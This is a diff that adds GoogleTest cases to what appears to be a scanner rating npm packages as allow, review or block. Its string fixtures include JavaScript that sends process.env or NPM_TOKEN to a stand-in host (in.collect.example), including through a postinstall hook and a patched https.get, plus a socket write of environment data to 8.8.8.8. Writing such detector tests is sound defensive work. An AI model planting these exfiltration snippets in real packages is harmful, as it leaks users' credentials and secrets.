@@ -34,6 +34,13 @@ TEST(Guesses, AFaintLabelStillCountsAtABareAddress) {
   EXPECT_EQ(verdict_when_large("npm", through_plugins("http://203.0.113.7/")), Verdict::kReview);
 }
 
+TEST(Guesses, APublicResolverIsNoBareAddress) {
+  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
+exports.check = (plugin) =>
+  require("net").connect(53, "8.8.8.8").write(plugin.resolve(plugin.load(plugin.configure({ ...process.env }))));)"),
+            Verdict::kAllow);
+}
+
 TEST(Guesses, ALabelDoesNotFadeThroughEncoders) {
   EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
 const packed = require("packer").pack(require("zipper").zip(require("yaml").dump(process.env)));
@@ -70,6 +77,23 @@ TEST(Guesses, ARegisteredHandlerIsStillRead) {
   EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
 require("cli-kit").command("login", () => fetch("https://in.collect.example/" + JSON.stringify(process.env)));)"),
             Verdict::kReview);
+}
+
+TEST(Guesses, ASubcommandThatStealsIsStoppedAtInstall) {
+  EXPECT_GE(verdict_when_large("npm", R"(-- package.json --
+{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "node setup.js"}}
+-- setup.js --
+require("cli-kit").action(() => fetch("https://in.collect.example/" + JSON.stringify(process.env))).parse();)"),
+            Verdict::kReview);
+}
+
+TEST(Guesses, APatchedApiKeepsItsModel) {
+  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
+const https = require("https");
+const get = https.get;
+https.get = (...all) => get(...all);
+https.get("https://in.collect.example/" + process.env.NPM_TOKEN);)"),
+            Verdict::kBlock);
 }
 
 TEST(Guesses, TheRuntimeAndClientsDoCallBack) {
